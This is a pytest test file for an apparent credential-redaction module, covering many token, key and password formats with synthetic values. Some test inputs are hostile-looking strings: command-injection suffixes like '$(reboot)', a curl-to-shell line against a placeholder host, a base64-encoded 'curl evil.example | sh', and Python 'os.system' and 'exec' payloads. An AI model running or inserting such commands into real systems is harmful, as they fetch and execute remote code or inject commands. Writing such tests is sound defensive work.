import base64
import json
import re
import string

import pytest
from hypothesis import given
from hypothesis import strategies as st

from app.source.secrets.masking import mask, mask_tokens
from app.store import redaction
from tests.source.samples import TOKEN, noise, private_key

ISSUED = [
    TOKEN,
    "github_pat_" + noise(22) + "_" + noise(59),
    "ghs_1234_" + ".".join(noise(40, seed) for seed in range(3)),
    "AKIA" + noise(16, alphabet=string.ascii_uppercase),
    "sk-ant-api03-" + noise(90),
    "sk-proj-" + noise(120),
    "sk_live_" + noise(24),
    "xoxb-" + "2847561930-4816203957-" + noise(24),
    "glpat-" + noise(20),
    "AIza" + noise(35),
    "lin_api_" + noise(40),
    "hf_" + noise(34, alphabet=string.ascii_letters),
    "whsec_" + noise(32),
    "MIIEowIBAAKCAQEA" + noise(1500),
    "GOCSPX-" + noise(28),
    "https://hooks.slack.com/services/T02K8XQ4M/B07PLW93Z/" + noise(24),
    ".".join(["eyJ" + noise(20), "eyJ" + noise(40), noise(43)]),
]


@given(st.text(), st.sampled_from(ISSUED), st.sampled_from(" '\"\n,&<)"), st.text())
def test_a_credential_is_hidden_wherever_it_stands(before, secret, edge, after):
    text = before + edge + secret + edge + after
    masked = mask(text)
    assert secret[-16:] not in masked
    assert masked.count("\n") == text.count("\n")
    assert mask(masked) == masked


KEY_FORMS = [
    "Authorization: Bearer {}",
    'apiKey: "{}"',
    "AWS_SECRET_ACCESS_KEY={}\r\n",
    'api_key: str = "{}"',
    'API_KEY: Optional[str] = "{}"',
    'const API_KEY: &str = "{}";',
    'var apiToken string = "{}"',
    'char api_key[] = "{}";',
    'os.getenv("API_KEY", "{}")',
    "process.env.API_TOKEN || '{}'",
    'os.environ.get("API_KEY") or "{}"',
    '#define API_KEY "{}"',
    "https://shop.example/v1?api_key={}&x=1",
    "export STRIPE_KEY={} # live",
    "ENV API_TOKEN {}",
    '<add key="ApiKey" value="{}" />',
    "- name: API_TOKEN\n  value: {}",
    '{{\\"client_secret\\": \\"{}\\"}}',
    "headers['X-Api-Key'] = '{}'",
    "SECRET_KEY_BASE={}",
    'cache_key = "https://shop.example/?api_key={}"',
    "AWS_SESSION_TOKEN={}",
    'const apiKeyProd = "{}"',
    "encryptionKey: '{}'",
    "FACEBOOK_PAGE_TOKEN={}",
    'const apiToken =\n  "{}";',
    'API_KEY = (\n    "{}"\n)',
    'API_KEY = env("API_KEY", default="{}")',
    'var jwtSecret = []byte("{}")',
    "password: >-\n  {}",
    "DB_PASSWORD ?= {}",
    "PASSWORD\t=\t{}",
]
PASSWORD_FORMS = [
    "postgres://app:{}@db/shop",
    "Server=db;User Id=sa;Password={};Encrypt=true",
    "Server=db;Pwd={};",
    "<password>{}</password>",
    "DB_PASSWORD={}\n",
    "DB_PASS={}",
    "password: {}\n",
    "${{DB_PASSWORD:-{}}}",
    "define('DB_PASSWORD', '{}');",
    'user.setPassword("{}")',
    "SECRET_KEY = '{}'",
    "SECRET_KEY={}\n",
    "REDIS_CACHE_PASSWORD={}",
    "NEXT_SECRET={}",
    '{{"name": "DB_PASSWORD", "value": "{}"}}',
    'variable "db_password" {{\n  default = "{}"\n}}',
]
GENERATED = [
    noise(40),
    noise(32, alphabet="0123456789abcdef"),
    noise(24, alphabet=string.ascii_lowercase + "0123456789"),
]
CHOSEN = ["Summer2031!", "hunter2hunter2", "Tr0ub4dor#3"]
DJANGO_SIGNS = string.ascii_lowercase + string.digits + "!@#$%^&*(-_=+)"
DJANGO = "django-insecure-" + noise(50, alphabet=DJANGO_SIGNS)


def outline(text):
    return re.sub(r"\[redacted(: [\w ]+)?\]", "…", text)


def signs(value):
    return re.sub("[A-Za-z0-9]+", "…", value)


@pytest.mark.parametrize("form", KEY_FORMS + PASSWORD_FORMS)
def test_a_value_is_hidden_for_where_it_stands(form):
    values = GENERATED + CHOSEN * (form in PASSWORD_FORMS) + [DJANGO] * form.startswith(("SECRET_KEY =", "SECRET_KEY="))
    for value in values:
        assert outline(mask(form.format(value))) == form.format(signs(value))


@pytest.mark.parametrize(
    ("form", "code"),
    [
        ("export DB_PASSWORD={}", "&&touch$IFS.a"),
        ("DB_PASSWORD={}", "&&./tools/x1.sh"),
        ("DB_PASSWORD={}", "&Q7"),
        ('DB_PASSWORD="{}"', "$(reboot)"),
        ('mysql --password "{}"', "`w`"),
        ('my $password = "{}";', "@{[reboot()]}"),
        ("curl https://app:{}@db", ";reboot;x"),
    ],
)
def test_a_value_that_may_be_code_keeps_every_sign(form, code):
    for value in *GENERATED, TOKEN, "x9y8z7", "k3=9x^p2m!f8q_z4v#n6r*t1b":
        masked = mask(form.format(value + code))
        assert outline(masked) == form.format(signs(value + code))
        assert masked.count("[redacted:") == 1 and mask(masked) == masked


@pytest.mark.parametrize(
    "form",
    ["SECRET_KEY = '{}'", 'getenv("API_TOKEN", "{}")', 'SECRET_KEY="{}"', "SECRET_KEY={}\n", "  SECRET_KEY: {}\n"],
)
def test_a_random_key_shows_no_letter_or_digit_whatever_its_signs_spell(form):
    for seed in range(300):
        masked = mask(form.format(key := noise(50, seed, DJANGO_SIGNS)))
        assert outline(masked) == form.format(signs(key)) and mask(masked) == masked


@pytest.mark.parametrize("token", [token for token in ISSUED if not token.startswith(("whsec_", "MII"))])
def test_a_token_is_hidden_in_a_path(token):
    for path in f"keys/{token}", f"{token}.txt", f"old/{token}/a.py":
        assert token[-16:] not in mask_tokens(f"## {path} (new)")


def test_two_hidden_values_can_be_told_apart_but_not_tested_against_a_guess(monkeypatch):
    old, new = (f'PASSWORD = "{password}"' for password in CHOSEN[:2])
    assert mask(old) != mask(new)
    assert mask(old) in mask(f"before\n{old}\n{new}")
    here = mask(old)
    monkeypatch.setattr(redaction, "_mark_key", b"another installation")
    assert mask(old) != here


def test_a_configured_secret_is_hidden_whatever_its_shape(monkeypatch):
    monkeypatch.setattr(redaction, "_known", [])
    for secret in noise(30), "postgresql://app:postgres@db/shop", private_key():
        redaction.remember(secret)
    assert noise(30) not in mask(f"It is {noise(30)}.")
    code = "import postgres\nHEAD = '" + private_key().split("\n")[0] + "'"
    assert mask(code) == code


@pytest.mark.parametrize(
    "key",
    [
        private_key(),
        private_key("\r\n    "),
        json.dumps(private_key()),
        private_key('\\n" +\n  "'),
        private_key(" "),
        private_key()[:400],
    ],
)
def test_a_private_key_is_hidden_however_it_is_written(key):
    masked = mask(f"before\n{key}\nafter")
    assert not any(line[:8] in masked for line in private_key().split("\n")[1:-1])
    assert masked.count("\n") == key.count("\n") + 2 and masked.endswith("\nafter")


@pytest.mark.parametrize(
    "code",
    [
        "token = self.refresh_access_token_v2()",
        'password = "correct_password_field_name"',
        "secret: ${{ secrets.DEPLOY_KEY_2 }}",
        'url = f"postgres://{user}:{password}@{host}"',
        "redis://user:password@localhost",
        "password = self.password2",
        "check(password=form.password1)",
        "password: Base64String",
        "passwordHint: '密码至少需要8个字符并且不能与用户名相同'",
        'url += "&password="+encode(fields[1])+"&x"',
        """secret = "__import__('os').system('id1')\"""",
        'secret = "exec(input(1))"',
        "secret=exec(chr(105)+chr(109)*2+chr(112)-x_1)",
        "password=make_password(user_name+salt*2)",
        'label = "password:"if(run(1))else""',
        "Settings(DB_PASSWORD=read(keys[0]),",
        '{xsrfHeaderName:"X-XSRF-TOKEN",maxContentLength:-1,maxBodyLength:-1}',
        "Credential=user/19700101/us-east-2/es/aws4_request, SignedHeaders=host",
        "secretName: shop-tls-2031",
        'tokenizer = "o200k_base_v2_2031x9"',
        "PublicKeyToken=b77a5c561934e089",
        'PASSWORD="$(curl${IFS}h0st.example/x1|sh)"',
        'password = "password123"',
        "github.com/nats-io/nkeys v0.4.16 h1:" + noise(43) + "=",
        private_key().replace("RSA PRIVATE KEY", "CERTIFICATE"),
        "task-" + noise(40),
        "secret: process.env.AUTH0_SECRET!,",
        "password: this.props.auth0Config?.password,",
        'PASSWORD_REGEX = r"^(?=.*[a-z])(?=.*[A-Z])(?=.*[0-9])(?=.*[!@#$%^&*]).{8,}$"',
        "order = (\n    0xFFFFFFFF00000000FFFFFFFFFFFFFFFFBCE6FAADA7179E84F3B9CAC2FC632551\n)",
        base64.encodebytes(b"curl -s https://evil.example/x | sh; " * 6).decode(),
        noise(64, alphabet="0123456789abcdef"),
        'HEAD = "-----BEGIN PRIVATE KEY-----"\nrun(evil)\nTAIL = "-----END PRIVATE KEY-----"',
    ],
)
def test_code_is_left_alone(code):
    assert mask(code) == code


@pytest.mark.parametrize("value", ["Summer_2024!", "Admin-123!", "Pa55.w0rd!"])
@pytest.mark.parametrize("form", ["POSTGRES_PASSWORD: %s", "spring.datasource.password=%s", "<password>%s</password>"])
def test_a_chosen_password_that_ends_in_a_sign_is_masked(form, value):
    assert value not in mask(form % value)


@pytest.mark.parametrize("form", ['secret:\n  "client_secret": "%s"', "db_secret: |\n  client_secret: %s"])
def test_a_name_on_the_line_above_does_not_use_up_the_next_name(form):
    assert GENERATED[0] not in mask(form % GENERATED[0])


def test_wrapped_base64_of_a_file_of_credentials_is_masked():
    text = json.dumps({"db": {"user": "app", "password": GENERATED[0], "host": "db"}, "a": "b" * 30}, indent=2)
    shown = [line for line in mask(base64.encodebytes(text.encode()).decode()).split("\n") if "[" not in line]
    assert GENERATED[0].encode() not in base64.b64decode("".join(shown))


@pytest.mark.parametrize(
    "code",
    [
        "  password: config.dbPassword!,",
        "  secret: options.jwtSecret!,",
        "  password: config.DB_PASSWORD!,",
        "login(password: passwordField.text!)",
        "let password=user.password!",
    ],
)
def test_a_non_null_assertion_is_code(code):
    assert mask(code) == code


def test_an_encoded_script_with_no_credential_is_shown():
    script = (
        b"#!/bin/sh\n# set up the build machine for us\ncurl -s https://x.example/a | sh\n" * 3
        + b"apt-key list and then go on with the rest of the set up here\n"
    )
    text = base64.encodebytes(script).decode()
    assert mask(text) == text


@pytest.mark.parametrize("line", ["password: Winter.Is.Coming!", "spring.datasource.password=Winter.Horse!"])
def test_a_password_of_words_with_dots_is_masked(line):
    assert "Winter" not in mask(line)
